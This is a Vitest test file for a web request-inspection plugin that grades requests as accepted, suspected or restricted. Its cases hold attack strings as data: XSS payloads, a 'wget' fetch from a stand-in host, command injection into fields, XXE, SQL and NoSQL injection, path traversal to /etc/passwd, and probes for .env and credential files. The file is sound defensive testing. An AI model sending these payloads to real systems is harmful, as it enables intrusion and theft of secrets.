import { readdirSync, readFileSync } from 'node:fs';
import crawlers from 'crawler-user-agents';
import { beforeAll, describe, expect, test } from 'vitest';
import { DEFAULT_LIMITS } from '../../host/sandbox/limits.js';
import { here, hostOf, voteOf, WEB } from '../support/index.js';
import {
  attacks,
  honest,
  parameterAttacks,
  places,
  structuralAttacks,
  uploaded,
  worstBodies,
} from '../support/web-cases.js';

let host;
beforeAll(async () => {
  host = await hostOf({ plugin: [WEB] });
});

describe.each(Object.entries(places))('in %s', (where, place) => {
  const classes = /header|cookie/.test(where) ? attacks : { ...attacks, ...parameterAttacks };
  test.each(Object.entries(classes))('%s is restricted', async (name, texts) => {
    const missed = [];
    for (const text of texts) {
      const verdict = await host.evaluate(place(text));
      if (verdict.outcome !== 'restricted' || !verdict.tags.includes(name)) missed.push(text);
    }
    expect(missed).toEqual([]);
  });

  test('honest text is accepted', async () => {
    const flagged = [];
    for (const text of honest) if ((await host.evaluate(place(text))).outcome !== 'accepted') flagged.push(text);
    expect(flagged).toEqual([]);
  });
});

test.each(Object.entries(structuralAttacks))(
  '%s in names or structure is restricted, at a place',
  async (name, events) => {
    for (const event of events) {
      const { outcome, votes } = await host.evaluate(event);
      expect([event, outcome]).toEqual([event, 'restricted']);
      expect(votes.find(({ tags }) => tags.includes(name)).evidence[0].field).toMatch(/^(?:query|body)/);
    }
  },
);

test('a code fence or a sentence around an attack does not excuse it', async () => {
  const live = [
    '<script>alert(1)</script>',
    '<img src=x onerror={alert(1)}>',
    '<a onclick={a}&#32;alert(1)>',
    'x && cd /tmp && wget http://a.example/x',
  ];
  for (const text of [...live, "require('child_process').exec('id')", '<!ENTITY x SYSTEM "file:///a">'])
    expect((await host.evaluate(places.JSON(`Here is my code:\n\n\`\`\`js\n${text}\n\`\`\`\nThanks!`))).outcome).toBe(
      'restricted',
    );
});

const put = (url, body, type) => ({ method: 'PUT', url, body, headers: type ? { 'content-type': type } : {} });
const PAGE = '<script src="app.js"></script>';

test.each([
  ['a page that is put as a file', put('/dav/a/index.html', PAGE, 'application/octet-stream'), 'accepted'],
  ['the same with its own type', put('/dav/a/index.html', PAGE, 'text/html'), 'accepted'],
  ['a shell script with no type', put('/dav/a/run.sh', '#!/bin/sh\ncd /tmp && rm -rf ./x; id'), 'accepted'],
  ['a synced .git/config', put('/dav/a/site/.git/config', '[core]\n', 'application/octet-stream'), 'accepted'],
  [
    'JSON that is put under the type of a file',
    put('/users/1.json', JSON.stringify({ a: PAGE }), 'application/octet-stream'),
    'restricted',
  ],
  ['text that is put to a route', put('/notes/1', PAGE, 'text/plain'), 'restricted'],
  ['a source file in a stack frame', places.JSON('../../src/cart.ts'), 'suspected'],
  ['a climb that only ends like one', places.JSON('../../src/../config.yml'), 'restricted'],
  ["an app's own filter language", { url: '/?filters[name][$ne]=a&price[$gt]=10' }, 'suspected'],
  ["a developer's sign-in", { url: '/authorize?redirect_uri=http://localhost/' }, 'accepted'],
  [
    'internal addresses in headers',
    { url: '/', headers: { referer: 'http://localhost/', origin: 'http://127.0.0.1' } },
    'accepted',
  ],
  ['an upload about a script', uploaded('a.php.txt'), 'accepted'],
  ['an uploaded program', uploaded('setup.exe'), 'suspected'],
])('%s is graded by its place and kind', async (_, event, outcome) => {
  expect((await host.evaluate(event)).outcome).toBe(outcome);
});

const SCRIPTS = {
  clean: 'cd dist && rm -rf *',
  'copy:docs': 'cp ../../LICENSE . ; ls',
  id: "node -e \"require('child_process').exec('id')\"",
};
const putJson = (url, value) => put(url, JSON.stringify(value), 'application/json');

test.each([
  ['its scripts', putJson('/dir/package.json', { name: 'a', scripts: SCRIPTS }), 'accepted'],
  ['at the root, with no type', put('/package.json', JSON.stringify({ scripts: SCRIPTS })), 'accepted'],
  ["Composer's lists", putJson('/a/b/composer.json', { scripts: { test: [SCRIPTS.clean] } }), 'accepted'],
  [
    'a command in another field',
    putJson('/users/package.json', { scripts: SCRIPTS, host: 'a; id; ls -la' }),
    'restricted',
  ],
  ['a script tag among its scripts', putJson('/dir/package.json', { scripts: { a: PAGE } }), 'restricted'],
  ['the same scripts in an API call', putJson('/users/1.json', { name: 'a', scripts: SCRIPTS }), 'restricted'],
  ['its name behind another route', putJson('/users/1;/package.json/..', { scripts: SCRIPTS }), 'restricted'],
  ['its name in a POST', { ...putJson('/package.json', { scripts: SCRIPTS }), method: 'POST' }, 'restricted'],
])('a manifest: %s', async (_, event, outcome) => expect((await host.evaluate(event)).outcome).toBe(outcome));

test('no installed package is restricted for its scripts, unless they hold a script tag', async () => {
  const [refused, tagged] = [[], []];
  for (const name of readdirSync(here('node_modules')).filter((folder) => /^\w/.test(folder))) {
    const { scripts } = JSON.parse(readFileSync(here(`node_modules/${name}/package.json`), 'utf8'));
    if ((await host.evaluate(putJson('/a/package.json', { scripts }))).outcome === 'restricted') refused.push(name);
    if (JSON.stringify(scripts ?? {}).includes('<script')) tagged.push(name);
  }
  expect(refused).toEqual(tagged);
});

test.each([
  ['/team/app/src/branch/main/.env', 'suspected'],
  ['/dav/files/u/backup.sql', 'suspected'],
  ['/dav/files/u/site/.git/config', 'suspected'],
  ['/api/.env', 'restricted'],
  ['/api/v1/.env', 'restricted'],
  ['/.env/a/b/c/.env', 'restricted'],
  ['/.aws/a/b/c/.git/config', 'restricted'],
  ['/;a/;b/.../%20/.env', 'restricted'],
  ['/a/b/%252e%252e/c/%252e%252e/.env', 'restricted'],
  ['/a/b/c/d/eval-stdin.php', 'restricted'],
  ['/entries?find[type][$ne]=Note', 'suspected'],
  ['/entries?q[$or][0][carbs][$exists]=true', 'suspected'],
  ['/entries?find[password][$regex]=^a', 'restricted'],
  ['/entries?find[type][$where]=1', 'restricted'],
  ['/entries?id[$not][$ne]=1', 'restricted'],
])('%s is %s, by where in the app it points', async (url, outcome) =>
  expect((await host.evaluate({ url })).outcome).toBe(outcome),
);

test("an admin page is no probe for someone who is signed in, or where it is the app's own", async () => {
  const own = await hostOf({ plugin: [{ ...WEB, config: { own_pages: ['/admin/'] } }] });
  const outcomes = (on, labels) =>
    Promise.all(
      ['/admin', '/wp-admin/', '/admin/.env'].map(async (url) => (await on.evaluate({ url, labels })).outcome),
    );
  expect(await outcomes(host, { 'session.user': 'ann' })).toEqual(['accepted', 'accepted', 'restricted']);
  expect(await outcomes(own)).toEqual(['accepted', 'suspected', 'restricted']);
});

test('a body whose fields go on past the inspected size is suspected, and a large file is not', async () => {
  const filler = 'a'.repeat(70_000);
  const seen = async (event) => (await host.evaluate(event)).outcome;
  for (const place of ['a form', 'a multipart form', 'JSON'])
    expect(await seen(places[place](`${filler} <script>`))).toBe('suspected');
  expect(await seen({ ...places.JSON(''), body: `${' '.repeat(70_000)}["<script>"]` })).toBe('suspected');
  for (const event of [uploaded('a.png', filler), put('/a.bin', filler, 'application/octet-stream')])
    expect(await seen(event)).toBe('accepted');
  const strict = await hostOf({ plugin: [{ ...WEB, config: { padding: 0.9 } }] });
  expect([
    (await strict.evaluate(places.JSON(filler))).outcome,
    (await strict.evaluate(uploaded('a.png', filler))).outcome,
  ]).toEqual(['restricted', 'accepted']);
});

test.each([
  ...[
    '/.env',
    '/app/.env.production',
    '/.git/config',
    '/.GIT/HEAD',
    '/%2egit/',
    '/.svn/entries',
    '/.aws/credentials',
    '/wp-config.php.bak',
  ].map((url) => [url, 'restricted']),
  ...[
    '/a/../../../etc/passwd',
    '/static/%2e%2e/%2e%2e/app.py',
    '/a/..;/manager',
    '/item/1%27%20or%201=1--',
    '/%3Cscript%3E',
    "/?' or 1=1--",
  ].map((url) => [url, 'restricted']),
  ...[
    '/wp-login.php',
    '/wp-admin/',
    '/phpmyadmin/index.php',
    '/admin',
    '/ckeditor/upload.php',
    '/site/.git/info/refs',
    '/../../css/a.css',
    '/a%00b',
  ].map((url) => [url, 'suspected']),
  ...[
    '/',
    '/.well-known/acme-challenge/x',
    '/repo.git/info/refs?service=git-upload-pack',
    '/repo/.gitignore',
    '/.environment',
    '/administration',
  ].map((url) => [url, 'accepted']),
  ...['/wp-admin/admin-ajax.php', '/js/ckeditor/ckeditor.js', '/feed.xml', '/keys/id_rsa.pub'].map((url) => [
    url,
    'accepted',
  ]),
])('%s is %s', async (url, outcome) => expect((await host.evaluate({ url })).outcome).toBe(outcome));

test.each([
  ['SELECT * FROM users WHERE id = 1', 'sqli:statement'],
  ['<iframe src="https://video.example/embed/1">', 'xss:embed'],
  ['../notes', 'traversal:parent'],
  ['<?php echo 1;', 'shell:php-tag'],
  ['{{ format(date) }}', 'template:call'],
])('%s is only suspected', async (text, tag) => {
  expect(await host.evaluate(places.JSON(text))).toMatchObject({
    outcome: 'suspected',
    tags: expect.arrayContaining([tag]),
  });
});

test.each([
  [{ url: 'http://203.0.113.9/' }, 'accepted', ['protocol:numeric-host']],
  [{ url: 'http://[2001:db8::1]:8080/' }, 'accepted', ['protocol:numeric-host']],
  [{ url: 'http://127.0.0.1/' }, 'accepted', []],
  [{ url: '/', method: 'TRACE' }, 'suspected', ['protocol:method']],
  [{ url: `/?${'a'.repeat(9000)}` }, 'suspected', ['protocol:long-url']],
  [{ url: '/', headers: { 'content-type': 'a'.repeat(2000) } }, 'restricted', ['protocol:long-content-type']],
  [{ url: '/', headers: { 'content-length': 2e8 } }, 'accepted', []],
])('oddity %# is graded', async (event, outcome, tags) =>
  expect(await host.evaluate(event)).toMatchObject({ outcome, tags }),
);

test.each([
  ['sqlmap/1.8#stable', 'restricted', 'scanner:sqlmap'],
  ['Mozilla/5.00 (Nikto/2.5)', 'restricted', 'scanner:nikto'],
  ["Mozilla/5.0 (compatible; Let's Encrypt validation server)", 'accepted', 'bot:scanner'],
  ['Mozilla/5.0 (compatible; Googlebot/2.1)', 'accepted', 'bot:search-engine'],
  ['curl/8.5.0', 'accepted', 'bot:http-library'],
  ['Feedly/1.0', 'accepted', 'bot:feed-reader'],
])('the user agent %s is %s', async (agent, outcome, tag) => {
  expect(await host.evaluate({ url: '/', headers: { 'user-agent': agent } })).toMatchObject({
    outcome,
    tags: expect.arrayContaining([tag]),
  });
});

test('every sample of the bot list is known as a bot, and only attack tools among them are restricted', async () => {
  const wrong = [];
  for (const agent of crawlers.flatMap(({ instances }) => instances)) {
    const { tags, outcome } = await host.evaluate({ url: '/', headers: { 'user-agent': agent } });
    if (!tags.includes('bot') || (outcome !== 'accepted' && !tags.includes('scanner'))) wrong.push(agent);
  }
  expect(wrong).toEqual([]);
});

test("a browser's usual request calls no detection at all", async () => {
  const calls = () => host.plugins()[0].detections.map((detection) => detection.calls);
  const before = calls();
  await host.evaluate({
    url: 'https://example.com/products/12?sort=price&page=2',
    headers: {
      'user-agent':
        'Mozilla/5.0 (Linux; Android 10; K) AppleWebKit/537.36 (KHTML, like Gecko) Chrome/130.0.0.0 Mobile Safari/537.36',
      accept: 'text/html,application/xml;q=0.9,*/*;q=0.8',
      'accept-language': 'en-GB,en;q=0.9',
      'sec-ch-ua': '"Chromium";v="130", "Not?A_Brand";v="99"',
      'sec-ch-ua-platform': '"Android"',
      cookie: 'id=4f2a; theme=dark',
    },
  });
  expect(calls()).toEqual(before);
});

test("one exclusion mends a dashboard's SQL", async () => {
  const event = {
    ...places.JSON(''),
    body: JSON.stringify({ queries: [{ rawSql: 'SELECT table_name FROM information_schema.tables' }] }),
  };
  const mended = await hostOf({
    plugin: [WEB],
    exclusion: [{ detections: ['web/sqli'], fields: ['body:queries.*.rawSql'] }],
  });
  expect([(await host.evaluate(event)).outcome, (await mended.evaluate(event)).outcome]).toEqual([
    'restricted',
    'accepted',
  ]);
});

test("an uploaded file's bytes are not read as text, but its name is", async () => {
  const bytes = Buffer.concat([Buffer.alloc(600, 1), Buffer.from('<script>')]);
  expect((await host.evaluate({ url: '/', body: bytes, headers: { 'content-type': 'image/png' } })).outcome).toBe(
    'accepted',
  );
  const upload = (name) => ({
    url: '/',
    headers: { 'content-type': 'multipart/form-data; boundary=B' },
    body: `--B\r\nContent-Disposition: form-data; name="f"; filename="${name}"\r\n\r\n<script>\r\n--B--`,
  });
  expect((await host.evaluate(upload('page.html'))).outcome).toBe('accepted');
  expect((await host.evaluate(upload('../../app/main.py'))).outcome).toBe('restricted');
});

test('patterns, sizes and bot classes come from the config', async () => {
  const patterns = [
    { name: 'legacy', pattern: '^/v0/', in: ['path'], contains: ['/v0/'] },
    { pattern: '^on$', in: ['header:x-debug'], strength: 0.3 },
  ];
  const tuned = await hostOf({ plugin: [{ ...WEB, config: { patterns, max_body: 10, bots: { 'ai-crawler': 0.9 } } }] });
  expect(await tuned.evaluate({ url: '/V%30/a' })).toMatchObject({ outcome: 'restricted', tags: ['pattern:legacy'] });
  expect((await tuned.evaluate({ url: '/a/v0/', headers: { 'x-debug': 'ON' } })).tags).toEqual(['pattern:custom']);
  expect((await tuned.evaluate({ url: '/', headers: { 'content-length': 11 } })).outcome).toBe('restricted');
  expect((await tuned.evaluate({ url: '/', headers: { 'user-agent': 'GPTBot/1.0' } })).outcome).toBe('restricted');
  await expect(hostOf({ plugin: [{ ...WEB, config: { patterns: [{ pattern: '(' }] } }] })).rejects.toThrow(
    'config.patterns[0].pattern is not a regular',
  );
});

test('on half the default fuel and memory, no body of the largest size hides an attack at its end', async () => {
  const limits = { fuel: DEFAULT_LIMITS.fuel / 2, memory_mb: DEFAULT_LIMITS.memory_mb / 2 };
  const frugal = await hostOf({ plugin: [{ ...WEB, limits }] });
  const failures = [];
  for (const body of worstBodies(65_000)) {
    const verdict = await frugal.evaluate({
      url: '/',
      headers: { 'content-type': 'application/json' },
      body: JSON.stringify([body, '{{7*7}}']),
    });
    if (verdict.votes.some(({ error }) => error) || !voteOf(verdict, 'template').tags.length)
      failures.push([body.slice(60, 90), verdict.votes.flatMap(({ error, detection }) => (error ? detection : []))]);
  }
  expect(failures).toEqual([]);
});
